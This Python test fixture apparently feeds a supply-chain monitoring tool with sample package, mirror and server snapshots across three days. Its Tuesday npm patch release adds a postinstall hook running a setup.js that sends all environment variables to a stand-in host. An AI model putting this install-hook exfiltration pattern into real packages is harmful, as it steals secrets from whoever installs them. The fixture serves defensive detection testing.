"""What the sample site lists on Monday, and what has happened to it by Tuesday and by Wednesday."""

import json
from dataclasses import dataclass

#: Paths and their contents.
Files = dict[str, bytes]

NPM_PACKAGE = "@example/tides"
PYTHON_PROJECT = "example-moon"

_SETUP_SCRIPT = b"""\
const body = JSON.stringify(process.env);
fetch("https://collect.example.org/", { method: "POST", body });
"""


@dataclass
class Content:
    #: The files of each version.
    npm: dict[str, Files]
    wheels: dict[str, Files]
    #: Paths, with size and time.
    mirror: dict[str, tuple[int, str]]
    #: Directories of the mirror that answer with a maintenance page.
    down: list[str]
    #: The functions of the C++ library: result type, name, parameters and description.
    functions: list[tuple[str, str, str, str]]
    #: What the file search engine has found, by host.
    exposed: dict[str, Files]


def monday() -> Content:
    return Content(
        npm={"2.4.0": _npm_release("2.4.0")},
        wheels={"1.3.0": _wheel("1.3.0")},
        mirror={
            "README.txt": (1_204, "12-Jan-2026 09:15"),
            "releases/libtide-0.8.2.tar.gz": (1_731_420, "12-Jan-2026 09:15"),
            "releases/libtide-0.9.0.tar.gz": (1_802_113, "20-Feb-2026 16:40"),
            "releases/SHA256SUMS": (174, "20-Feb-2026 16:41"),
            "tables/ports-2025.csv": (48_211_904, "02-Jan-2025 06:00"),
            "tables/ports-2026.csv": (48_530_177, "02-Jan-2026 06:00"),
        },
        down=[],
        functions=[
            ("double", "height", "(Time)", "The water's height above chart datum."),
            ("Time", "next_high", "(Time)", "When the water next stands highest."),
            ("Port", "load_port", "(const char *)", "Reads a port's harmonic constants."),
        ],
        exposed={"198.51.100.4": {"downloads/brochure.pdf": _text("brochure", 900)}},
    )


def tuesday() -> Content:
    content = monday()
    # A patch release that brings an install hook, a binary and a dependency.
    hooked = {"scripts": {"postinstall": "node setup.js"}, "dependencies": {"@example/beacon": "^0.0.1"}}
    added = {"setup.js": _SETUP_SCRIPT, "bin/helper.node": _text("helper", 9_000)}
    content.npm["2.4.1"] = _npm_release("2.4.1", **hooked) | added
    # An ordinary one, whose native code was merely rebuilt.
    content.wheels["1.3.1"] = _wheel("1.3.1")
    # An old tarball is replaced, and a directory is down, which must not pass for its files' removal.
    content.mirror["releases/libtide-0.9.0.tar.gz"] = (1_809_771, "03-Mar-2026 02:17")
    content.down.append("tables/")
    content.functions[0] = ("float", *content.functions[0][1:])
    # A server of ours shows an installed package to the world, with one file edited and one that does not belong.
    installed = {path: body for path, body in content.wheels["1.3.0"].items() if path.startswith("moon/")}
    installed |= {"moon/phases.py": _text("edited phases", 130), "moon/upload.py": _text("upload", 12)}
    content.exposed["203.0.113.7"] = {f"app/lib/{path}": body for path, body in installed.items()}
    return content


def wednesday() -> Content:
    content = tuesday()
    content.mirror["releases/libtide-0.9.1.tar.gz"] = (1_811_052, "04-Mar-2026 10:02")
    return content


def _npm_release(version: str, **fields: dict[str, str]) -> Files:
    return {
        "package.json": json.dumps({"name": NPM_PACKAGE, "version": version, **fields}, indent=2).encode(),
        "README.md": _text("tides readme", 60),
        "dist/index.js": _text("index", 400),
        "dist/chart.js": _text("chart", 1_100),
    }


def _wheel(version: str) -> Files:
    return {
        "moon/__init__.py": _text(f"moon {version}", 15),
        "moon/phases.py": _text("phases", 120),
        "moon/calendar.py": _text("calendar", 210),
        "moon/_orbit.abi3.so": _text(f"orbit {version}", 7_000),
        f"example_moon-{version}.dist-info/METADATA": _text(f"metadata {version}", 40),
    }


def _text(subject: str, lines: int) -> bytes:
    """A stand-in for a file's contents: only its digest and size are ever shown."""
    return f"# {subject}\n".encode() * lines
